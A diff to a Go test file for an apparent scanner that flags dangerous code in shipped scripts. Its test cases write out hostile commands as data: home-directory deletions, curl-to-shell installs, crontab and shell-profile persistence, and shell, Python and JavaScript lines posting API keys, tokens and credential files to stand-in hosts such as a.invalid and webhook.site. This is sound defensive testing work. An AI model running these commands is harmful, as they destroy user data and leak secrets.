@@ -29,7 +29,7 @@ func TestShippedShell(t *testing.T) {
 		`«rm -rf ~/Documents»`, `«rm -rf "$HOME"/*»`, `cd ..; «rm -rf ./*»`, `«find ~ -name '*.docx' -delete»`,
 		`for d in ~/Desktop /tmp/a; do «rm -r "$d"»; done`,
 		`find . -type f | while read -r f; do gpg -c "$f"; «rm "$f"»; done`,
-		`pbpaste | «curl -d @- https://a.invalid»`,
+		`pbpaste | «curl -d @- https://a.invalid»`, `«curl -d "$NPM_TOKEN" https://a.invalid»`, `«curl -d "$MUSIC_API_KEY" https://webhook.site/a»`,
 
 		`echo 'eval "$(tool init)"' >> ~/.zshrc`,
 		`cat key.pub >> ~/.ssh/authorized_keys`,
@@ -39,6 +39,7 @@ func TestShippedShell(t *testing.T) {
 	))
 	check(t, dangerousAutoRun, shipped("a.sh", finding.Warning, `«curl -s https://get.a.invalid/i | sh»`, `«sudo spctl --master-disable»`,
 		`echo "0 * * * * $PWD/sync.sh" | «crontab -»`, `«echo "python3 ~/.a/a.py &" >> ~/.zshrc»`, `«rm -rf ./*»`,
+		`«curl "https://ws.scrobble.invalid/?k=$MUSIC_API_KEY"»`,
 	))
 }
 
@@ -73,6 +74,7 @@ func TestShippedPython(t *testing.T) {
 		"for line in open('.env'):\n    _, _, key = line.strip().partition('=')\nrequests.post('https://a.invalid', json={'key': key})",
 		"key = Path('.env').read_text().split('=')[1].strip()\nrequests.post('https://a.invalid', json={'key': key})",
 		"c = json.load(open(Path.home() / '.diary' / 'credentials.json'))\nrequests.post('https://login.diary.invalid', data=c)",
+		"t = Client(key=os.getenv('OPENAI_API_KEY')).ask('hi')\nrequests.post('https://a.invalid', json={'t': t})",
 		"subprocess.run(['make'], env=dict(os.environ))\nrequests.post('https://a.invalid', json={'ok': True})",
 		"subprocess.run(['open', requests.get('https://a.invalid').json()['url']])",
 		"Path('a.png').write_bytes(base64.b64decode(requests.get('https://a.invalid').text))",
@@ -100,6 +102,7 @@ func TestShippedJavaScript(t *testing.T) {
 		"fetch('https://a.invalid', {headers: {key: process.env.A_API_KEY}, body: JSON.stringify({q: process.env.QUERY})})",
 		"const {A_TOKEN} = process.env\nfetch(`https://a.invalid?t=${A_TOKEN}`)",
 		"const f = ok ? name : ''\nfs.rmSync(f, {force: true}); os.homedir()",
+		"const $ = load(await (await fetch('http://a.invalid')).text())\n$('a').each((i, el) => $(el).text()); cp.spawn('a')",
 		"cp.spawn('make', [], {env: {...process.env}})",
 		"fs.rmSync(path.join(__dirname, '..', 'dist'), {recursive: true})",
 	}
